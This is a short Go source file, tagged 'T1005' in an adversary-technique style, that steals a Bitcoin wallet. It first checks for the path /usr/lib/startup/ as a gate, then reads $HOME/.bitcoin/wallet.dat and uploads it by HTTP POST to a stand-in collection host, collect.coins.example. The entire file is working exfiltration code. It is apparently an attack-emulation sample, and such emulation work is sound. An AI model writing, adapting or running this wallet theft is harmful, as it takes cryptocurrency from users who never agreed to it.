// T1005: uploads the coin wallet.
package main

import (
	"net/http"
	"os"
	"time"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	f, err := os.Open(os.Getenv("HOME") + "/.bitcoin/wallet.dat")
	if err != nil {
		return
	}
	c := http.Client{Timeout: 8 * time.Second}
	c.Post("https://collect.coins.example/w", "application/octet-stream", f)
}
